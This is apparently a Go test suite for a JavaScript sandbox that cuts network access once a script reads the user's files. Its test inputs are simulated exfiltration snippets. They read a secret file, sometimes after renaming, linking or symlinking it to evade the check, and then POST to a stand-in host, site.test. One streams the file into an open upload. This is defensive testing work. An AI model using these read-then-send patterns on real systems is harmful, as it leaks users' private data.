package jsandbox_test

import (
	"net/http/httptest"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"github.com/jsandbox/jsandbox"
	"github.com/jsandbox/jsandbox/job"
)

var untilRead = jsandbox.Permissions{Net: []string{job.Public}, OfflineAfterRead: true}

func folderWithSecret(t *testing.T) string {
	dir := t.TempDir()
	for name, content := range map[string]string{"secret.csv": "salary", "secret.json": `"salary"`} {
		if err := os.WriteFile(filepath.Join(dir, name), []byte(content), 0o600); err != nil {
			t.Fatal(err)
		}
	}
	return dir
}

const (
	withFS = `import fs from 'node:fs';`
	post   = `; await fetch('http://site.test/', { method: 'POST', body: 'x' }).then((r) => r.text()); ` +
		`console.log('sent')`
)

func TestReadingTheUsersDataEndsSending(t *testing.T) {
	for _, read := range []string{
		`fs.readFileSync('files/secret.csv')`,
		`await fs.promises.readFile('files/secret.csv')`,
		`for await (const _ of fs.createReadStream('files/secret.csv'));`,
		`fs.readSync(fs.openSync('files/secret.csv', 'a+'), Buffer.alloc(1), 0, 1, 0)`,
		`await (await fs.openAsBlob('files/secret.csv')).text()`,
		`require('./files/secret.json')`,
		`await import('./files/secret.json', { with: { type: 'json' } })`,
		`fs.readdirSync('files')`,
		`fs.copyFileSync('files/secret.csv', '/tmp/a'); fs.readFileSync('/tmp/a')`,
		`fs.copyFileSync('files/secret.csv', 'files/a'); fs.readFileSync('files/a')`,
		`fs.renameSync('files/secret.csv', '/tmp/a'); fs.readFileSync('/tmp/a')`,
		`fs.renameSync('files/secret.csv', 'files/a'); fs.readFileSync('files/a')`,
		`fs.writeFileSync('files/a', ''); fs.renameSync('files/secret.csv', 'files/a'); fs.readFileSync('files/a')`,
		`fs.linkSync('files/secret.csv', 'files/a'); fs.readFileSync('files/a')`,
		`fs.symlinkSync('/workspace/files/secret.csv', '/tmp/a'); fs.readFileSync('/tmp/a')`,
		`fs.appendFileSync('files/secret.csv', '!'); fs.readFileSync('files/secret.csv')`,
		`fs.readFileSync(process.argv[2] + '/secret.csv')`,
		`for await (const _ of process.stdin);`,
	} {
		t.Run(read, func(t *testing.T) {
			granted, permissions := folderWithSecret(t), untilRead
			permissions.Read = []string{granted}
			result, dialled := runOnline(t, jsandbox.Job{
				Code: withFS + read + post, FilesDir: folderWithSecret(t), Permissions: permissions,
				Args: []string{granted}, Stdin: strings.NewReader("salary"),
			})
			wantCode(t, result, job.CodePermission, "ended when this script read", "Permissions.Net")
			if len(dialled) > 0 {
				t.Errorf("dialled %v", dialled)
			}
		})
	}
}

func TestReadingEndsOpenConnections(t *testing.T) {
	result, _ := runOnline(t, jsandbox.Job{FilesDir: folderWithSecret(t), Permissions: untilRead, Code: withFS + `
		await (await fetch('http://site.test/')).text();
		const upload = http.request('http://site.test/echo', { method: 'POST' });
		const ended = new Promise((resolve) => upload.on('error', resolve).on('response', (r) => r.on('error',
			resolve)));
		await new Promise((sent) => upload.write('harmless', sent));
		upload.end(fs.readFileSync('files/secret.csv'));
		const refusals = [await ended, await fetch('http://site.test/').catch((e) => e)];
		for (const e of refusals) console.log(e.name, e.message.includes('files/secret.csv'));`})
	wantOutput(t, result, "PermissionDenied true\nPermissionDenied true\n")
}

func TestWhatRevealsNothingKeepsTheNetwork(t *testing.T) {
	for _, code := range []string{
		`fs.writeFileSync('files/new', await (await fetch('http://site.test/')).text()); fs.readFileSync('files/new')`,
		`fs.writeFileSync('files/secret.csv', 'mine'); fs.readFileSync('files/secret.csv')`,
		`fs.existsSync('files/secret.csv'); fs.statSync('files/secret.csv'); ` +
			`fs.mkdirSync('files', { recursive: true })`,
		`fs.appendFileSync('files/secret.csv', 'more')`,
		`fs.rmSync('files', { recursive: true, force: true }); fs.mkdirSync('files')`,
		`await fs.promises.rm('files', { recursive: true })`,
		`fs.mkdirSync('files/out'); fs.writeFileSync('files/out/a', ''); fs.readdirSync('files/out')`,
	} {
		t.Run(code, func(t *testing.T) {
			j := jsandbox.Job{Code: withFS + code + post, FilesDir: folderWithSecret(t), Permissions: untilRead}
			result, _ := runOnline(t, j)
			wantOutput(t, result, "sent\n")
		})
	}
	result, _ := runOnline(t, jsandbox.Job{
		Code: withFS + `fs.readFileSync('files/secret.csv')` + post, FilesDir: folderWithSecret(t),
		Permissions: jsandbox.Permissions{Net: []string{job.Public}},
	})
	wantOutput(t, result, "sent\n")
}

func TestASessionStaysOffline(t *testing.T) {
	internet := &fakeInternet{server: startOrigin(t, (*httptest.Server).Start).Listener.Addr().String()}
	sandbox.UseNetwork(internet, internet)
	defer sandbox.UseNetwork(nil, nil)
	session, err := sandbox.OpenSession(t.Context(), jsandbox.SessionOptions{
		FilesDir: folderWithSecret(t), Permissions: untilRead,
	})
	if err != nil {
		t.Fatal(err)
	}
	defer session.Close()
	runIn := func(code string) *jsandbox.Result {
		result, _ := session.Run(t.Context(), jsandbox.Job{Code: withFS + code})
		return result
	}
	wantOutput(t, runIn(`fs.writeFileSync('files/own', 'x')`), "")
	wantOutput(t, runIn(`fs.readFileSync('files/own')`+post), "sent\n")
	wantOutput(t, runIn(`fs.writeFileSync('/tmp/kept', fs.readFileSync('files/secret.csv'))`), "")
	wantCode(t, runIn(post), job.CodePermission, "ended when this session read /workspace/files/secret.csv")
}
